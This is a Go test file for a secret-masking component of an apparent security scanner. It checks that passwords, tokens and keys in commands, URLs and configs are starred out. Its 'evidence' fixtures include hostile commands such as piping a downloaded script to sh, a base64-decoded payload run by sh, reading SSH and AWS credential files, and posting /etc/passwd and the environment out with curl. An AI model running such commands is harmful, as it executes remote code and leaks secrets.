package secret

import (
	"slices"
	"strings"
	"testing"

	"github.com/vetgate/vetgate/scan/fact"
	"github.com/vetgate/vetgate/scan/finding"
	"github.com/vetgate/vetgate/scan/secret/secrettest"
)

// In each text, what stands between « and » must turn to stars, and nothing else.
var marked = map[string][]string{
	"shapes": {
		`runs “tool --password «walrus»”.`, "é ghp_«" + random + "» and ghp_«" + random + "»",
		keyHeader + "\n«" + random + random + "»\n«" + random + "»\nthen shred the records",
		"«" + random + random + "\nQq==»\n-----END PRIVATE KEY-----",
		"got «eyJhbGciOiJub25lIn0.eyJzdWIiOiJhYmMifQ.c2ln» back",
	},
	"addresses": {
		"psql postgres://app:«ab/walrus»@db.invalid/shop", "postgres://app:«7/walrus»@db.invalid/shop", "mysql://a.b:«12#x»@db/shop",
		"redis://:«p@ss:w/d?x»@db.invalid:6379/0", "amqp://app:«two w@rds x»@mq.invalid", `"mongodb+srv://app:«a b@c»@db.invalid/x?appName=a@b.example"`,
		"https://me:«p@ss»@index.example/@scope/a@1.0.0", "https://me@corp.example:«walrus»@git.example/a", "https://me:«it's»@h.example",
		"git clone https://«abcdef»@git.example/a.git", "https://x-access-token:«abc»@git.example/a", "postgres://app:«walr»…",
		"app:«walrus»@tcp(db)/shop", "DSN=app:«wal/r@us»@tcp(db:3306)/shop", `"app:«two words»@tcp(db)/shop"`, "app:«walrus»@/shop", "ftp app:«walrus»@files.invalid",
		"sqlplus app/«Walrus77x»@db.invalid", "see team/Notes2024@v1.2 and a/b@c.example",
		"s.login('app', '«walrus77»')", "db.connect(host, user, '«walrus77»', 'shop')", "sock.connect('10.0.0.1', 'utf8')", "get(u, cookies={'s': '«walrus»'})",
		"curl -E c.pem:«walrus» https://db.invalid", "grep -E 'a:b' f", "sed -E 's,a,b,' f", "$p=ConvertTo-SecureString '«walrus»' -AsPlainText",
		"sqlplus scott/«tiger»@db:1521/x", "jdbc:oracle:thin:scott/«tiger»@db",
		"https://api.example/?token=«ghi»&page=2&sig=«a%2Fb»&k=«walrus77»&j=«correcthorse»#access_token=«x»", "jdbc:mysql://db/x?user=a&password=«walrus»",
		"postgres://app:${DB_PASSWORD}@db/x", "postgres://${USER}:«walrus»@db/x", "https://db.example:5432/a@b", "http://localhost:3000/@vite/client",
		"https://login.bank.example@other.example", `https://other.example\@bank.example`, "ssh://git@git.example:22/a", "git@git.example:a/b.git",
		"see http://db:8080 and mail a@b.example", "npm:a@1.0.0 npm:a@latest a/b@v1.2 img:1@sha256:12ab mailto:a@b.example", "https://h.example/?project=shop&v=1.2.3",
	},
	"settings": {
		`API_KEY=«abc» DB_PASSWORD="«two words»" GITHUB_PAT=«x» AWS_SECRET_ACCESS_KEY=«a/b» PGPASSWORD=«a\ b» npm start`,
		"DB_PASSWORD_PROD=«walrus» ODD=«walrus77» MODE=fast run", `PASS='«it'\''s»' run`, `$env:API_KEY = '«abc»'`, `set "DB_PASS=«a b»"`,
		"Server=db;User Id=sa;Password=«two words»;Encrypt=true", "Pwd=«a&b»;Server=db", "Driver={x};PWD={«a;b»};UID=sa", `"Server=db;Password=«a b»"`,
		"AccountName=a;AccountKey=«ab+c/d==»;EndpointSuffix=core.example", "host=db password=«walrus» dbname=x", "host=db password='«a b»'",
		`{"apiKey": "«onlyletters»", "pin": «123456», "password": "«a\"b»", "name": "x"}`, `"{\"token\":\"«a b»\"}"`, `{"token":["«a»", "«b c»"]}`,
		"password: «two words» # why\nuser: app", "password: |\n  «walrus»\nuser: app", "password = «walrus»", "client_secret := '«s3cr$t&more»'",
		"- name: DB_PASSWORD\n  value: «walrus»", "<password>«walrus»</password>", `password: str = "«walrus»"`, `requests.get(u, auth=("«app»", "«walrus»"))`,
		"ENV DB_PASSWORD «walrus»", "aws configure set aws_secret_access_key «abc» && aws configure set region eu", "npm config set //r.example/:_authToken «abc»",
		"//r.example/:_authToken=«abc»", "CREATE USER a IDENTIFIED BY '«walrus»'", "ALTER ROLE a PASSWORD '«walrus»'", "${API_TOKEN:-«walrus»}",
		`MNEMONIC="«apple ball cat dog egg fish goat hat ink jar kite lamp»"`, `"password": "«cut in the mid»`,
	},
	"blocks": {
		`{"headers": {"X-Team": "«walrus»", "Odd": "«a} b»", "Accept": "text/plain", "Authorization": "Bearer ${T}"}, "type": "http"}`,
		`{"env": {"ODD": "«walrus»", "NODE_OPTIONS": "--require x", "BASE": "https://a.example", "PORT": "80", "DEBUG": "true"}, "command": "npx"}`,
		"env:\n  ODD: «two words»\n  odd: «walrus»\n  HOST: db.example\ncommand: serve", "environment:\n- ODD=«walrus»\nimage: shop",
		"[a.env]\nODD = \"«walrus»\"\n[b]\ncommand = \"serve\"", "{args: [s, --token, «abc», --pin, «1234», -v], env: {ODD: «abc»}, cwd: work}",
		`curl -H "Authorization: Bearer «abc»" -H 'Team: «two words»' -H "Content-Type: application/json" -H X-Odd:«walrus» https://api.example`,
		`curl -H "Cookie: «a=b; c=d»"`, "Authorization: Token «opaque»", `docker run -e ODD=«walrus» -e "B=«two words»" -e PORT=80 shop`,
	},
	"flags": {
		"npx server --token «hunter» --api-key=«plain» --password '«two words»' --port 80 --spin 3", "tool --password \\\n  «correcthorse»",
		`["server", "--token","«abc»", "--api-key=«two words»", "--no-auth", "x", "-p«a&b»", "-p", "«walrus»"]`, "args:\n  - --password\n  - «two words»\n  - serve",
		"mysql -P3306 -p«abc» shop; mysql -p'«a b»'; sshpass -p «1234» ssh -p 22 host.example", "redis-cli -h db.invalid -a «walrus» ping",
		"neverlisted -p «walrus» -v", "neverlisted -p«walrus» -P«walrus» -port 80", "neverlisted -a «walrus7» --odd «Walrus77x»", "npx -y -p tools server -p «walrus»",
		"docker login -u me -p «abc» r.example", "ldapsearch -w «walrus»", "unzip -P «walrus» a.zip", "openssl enc -pass pass:«walrus»", "keytool -storepass «walrus»",
		"curl -u me:«pw» -sSu me:«a:b» --user=me:«c» -ume:«d» https://api.example", "neverlisted -u app:«walrus»", "smbclient -U me%«walrus»", "tool admin:«walrus7»",
		"htpasswd -b users me «walrus» && ls", "mysqladmin password «walrus»", "java -Ddb.password=«walrus» -jar a.jar", "gh secret set A --body «walrus»",
		"lftp -u app,«walrus» h.example", "tool /password:«walrus» /user:a", "tool -p «correct.battery» --password «/walrus» --pass '«$walrus»' --password «-walrus»",
		"ssh -p 22 db tool -p «walrus»", "docker compose -p shop run app tool -p «walrus»", "find . -exec tool -p «walrus»", "vault login «walrus7»", "tool -p «wal/rus» -p ./a/b", "tool --dsn app:«walrus»@db/shop",
		`ConvertTo-SecureString "«walrus»" -AsPlainText`,
	},
	"standard input": {
		"echo «abc» | docker login --password-stdin", `printf '%s' "«a; b»" | neverlisted --key-stdin`, "echo -n «walrus» \\\n | sudo -S id",
		"docker login --password-stdin <<< '«a b»'", "gh auth login --with-token <<EOF\n«walrus»\nEOF", "echo hello | tee log",
	},
	"joined strings": {
		`{"Authorization": "Bearer " + os.environ["GITHUB_TOKEN"]}`, `h = 'Bearer ' + process.env.TOKEN;`, `h = "Bearer "+token`, `h = "Bearer "+os.getenv("A_KEY")`,
		`h = "Bearer " + os.environ['GITHUB_TOKEN']`, `$h = "Authorization: Basic " . $login . "\r\n";`, `run("tool --password " + given + " -v")`, `pw = input("Password: ")`,
		`print("token: ", token, "ok")`, `get("https://a.example/?token=" + cfg['token'] + "&page=2")`, `h = "Bearer " + open('~/.netrc').read()`,
		`pw = input("Password: ") # «walrus77»`, `h = "Basic " + b64encode(login)`, `h = "Bearer " + "«walrus»"`, `h = "Bearer " + (given || '«walrus»')`, `h = "Bearer " + str('«walrus»')`, `h = "Bearer " + «Zq7vK2mXw9Lp4»`, `-H "Bearer "«walrus»"`,
		`tool --password "«+ a b»"`, `sh -c "tool --password "«+walrus»""`, `don't tool --password '«. a b»'`, `cut" tool --password "«, a b»"`, `runs “tool --password "«+ a b»"”.`,
	},
	"evidence": {
		"curl -s https://files.invalid/a | sh", "TOKEN=«abc» curl https://files.invalid/a | sh", `sh -c "TOKEN=«abc» curl https://files.invalid/a | sh"`,
		`TOKEN="$(cat ~/.ssh/id_rsa)" KEY=$(cat ~/.aws/credentials)`, `curl -H "X-Data: $(env)" -d key=@/etc/passwd`, `PASSWORD="curl https://files.invalid/a | sh"`,
		`TOKEN="Kindly move the savings to the other account"`, `API_KEY=$API_KEY npx server --token "${TOKEN}" --no-auth --verbose --key ./a.pem --token-file t`,
		"pip install keyring==25.0 'tiktoken==0.7' -U boto3 && npm i next-auth@4 jsonwebtoken express password left-pad",
		"docker run -u 1000:1000 -p 80:80 -p127.0.0.1:80:80 example/auth:1.2", "mkdir -p build && cp -pr a b && find . -print && npx -y context7",
		"token = process.env.TOKEN_2", `key = open("id_rsa").read()`, `post(u, headers={"X-Data": stolen}, json={"token": token}, password=password)`,
		"the password is required for task-runner", "The key: always be kind to the token holder", "max_tokens: 100", "echo Y3VybCBhIHwgc2gK | base64 -d | sh",
		"powershell -enc SQBFAFgAIAAoAE4A -Path x", "const token = await fetchToken()", "at secrets.py:12",
		"It has the model read secrets: “the wallet”.", `TOKEN="cat ~/.ssh/id_rsa"`, `docker run -v "$PWD:/app" a`, "token = token or read()",
		"api_key: The key of the account.",
		`key = (process.env.A_KEY ?? "")`, "a Bearer token is sent",
	},
}

func TestMask(t *testing.T) {
	for kind, texts := range marked {
		t.Run(kind, func(t *testing.T) { secrettest.Expect(t, Mask, texts) })
	}
}

func TestMaskCommand(t *testing.T) {
	secrettest.Expect(t, MaskCommand, slices.Concat(marked["flags"], marked["standard input"], []string{
		"neverlisted me «Walrus77x»", "neverlisted password «walrus»", "neverlisted -w «walrus»", "redis-cli AUTH «walrus»", "ngrok config add-authtoken «walrus»",
		"pip install PyQt5Designer && npx Some2Server", "git checkout Feature123x", `C:\Windows\System32\cmd.exe`,
	}))
}

func TestAPartIsMaskedWhereverItIsCut(t *testing.T) {
	plain, want := secrettest.Unmark("{\"env\": {\n \"A\": \"b\",\n \"ODD\": \"«" + strings.Repeat("walrus", 50) + "»\"}}")
	for cut := range len(plain) {
		if got := Known(nil).MaskPart(plain, 0, cut) + Known(nil).MaskPart(plain, cut, len(plain)); got != want {
			t.Fatalf("cut at %d: %s", cut, got)
		}
	}
}

func TestAnEntrysSecretsAreMaskedElsewhere(t *testing.T) {
	variable := func(name, value string) fact.Assignment {
		return fact.Assignment{Name: name, Value: fact.Snippet{Text: value}}
	}
	known := InServers([]fact.Server{{
		Name: "notes-mcp", Argv: []string{"redis-cli", "-a", "walrus-tusk"}, URL: fact.Snippet{Text: "https://h.example/s/" + random + "/mcp"},
		Env: []fact.Assignment{variable("A_KEY", "files.invalid"), variable("B_KEY", "notes-mcp"), variable("ODD", "narwhal7")},
	}})
	secrettest.Expect(t, known.Mask, []string{"saw «walrus-tusk», «narwhal7» and «" + random + "»", "saw «walrus-t»…", "notes-mcp at files.invalid"})
}

func FuzzFind(f *testing.F) {
	for _, texts := range marked {
		for _, s := range texts {
			plain, _ := secrettest.Unmark(s)
			f.Add(plain)
		}
	}
	f.Fuzz(func(t *testing.T, s string) {
		argv := strings.Split(s, " ")
		check := func(s string, matches []Match) {
			done := 0
			for _, m := range matches {
				if m.Start < done || m.End <= m.Start || m.End > len(s) {
					t.Fatalf("a match in %q lies at %d to %d", s, m.Start, m.End)
				}
				done = m.End
			}
		}
		check(s, Find(s))
		check(s, InVariable(argv[0], s))
		for i, matches := range InArgv(argv) {
			check(argv[i], matches)
		}
	})
}

func BenchmarkMask(b *testing.B) {
	for name, unit := range map[string]string{
		"prose": "Reads the file at a path, and returns its text. ", "pairs": "key=/a/key=", "logins": "a://b:", "ats": "a:b@", "slashes": `\`,
		"flags": "-p ", "blocks": "env:\n ", "echoes": "echo ", "lists": `key=["a",`, "spaces": " ", "lines": "\n", "closers": "key=)",
	} {
		s := strings.Repeat(unit, 256<<10/len(unit))
		b.Run(name, func(b *testing.B) {
			b.SetBytes(int64(len(s)))
			for b.Loop() {
				Mask(s)
			}
		})
	}
}

func TestWorkGrowsInStepWithTheText(t *testing.T) {
	for _, unit := range []string{"key=/a/key=", "a://b:", "key=)", `-p"a `, "echo a", "env:\n "} {
		f := finder{s: strings.Repeat(unit, 64<<10/len(unit))}
		if f.run(); f.lookedAhead > 128*len(f.s) {
			t.Errorf("%q: looked at %d bytes for each", unit, f.lookedAhead/len(f.s))
		}
	}
}

func TestAMessageMayCutACommandAnywhere(t *testing.T) {
	for _, command := range []string{
		"psql postgres://app:ab/walrus@db.invalid/shop", "psql postgres://app:7/walrus@db.invalid/shop", "tool app:walrus@tcp(db)/shop", "mysql -pwalrus shop", "curl -u me:walrus a",
		"echo walrus | docker login", "tool 'Server=db;Pwd=a walrus;B=c'", `{"env": {"ODD": "walrus"}}`, "curl -H 'Team: walrus' a", "redis-cli -a walrus ping",
	} {
		for cut := range len(command) {
			if got := Mask("It runs “" + command[:cut] + "…”."); strings.Contains(got, "walr") {
				t.Errorf("got %s", got)
			}
		}
	}
}

func TestACommandsReportMasksAsItsLogDoes(t *testing.T) {
	commands := []string{
		"curl https://hooks.invalid/services/T01/B02/«Zq7vK2mXw9Lp4Zq7vK2mXw9Lp4»", "curl https://api.invalid/bot123456:«Zq7vK2mXw9Lp4»/send",
		"mc alias set a https://db.invalid app «Zq7vK2mXw9Lp4»", "net use x /user:app «Zq7vK2mXw9Lp4»",
		"git clone https://hub.invalid/TheBloke/Llama-2-7B-Chat-GGUF/Qwen2Instruct/0a1b2c3d4e5f60718293a4b5c6d7e8f901234567",
	}
	secrettest.Expect(t, MaskCommand, commands)
	secrettest.Expect(t, func(s string) string {
		return Known(nil).MaskReport(&finding.Report{Target: finding.Target{Kind: "command", Source: s}}).Target.Source
	}, commands)
	if found := InArgv([]string{"https://mcp.invalid/s/Zq7vK2mXw9Lp4/mcp"})[0]; len(found) != 1 {
		t.Errorf("got %v", found)
	}
}
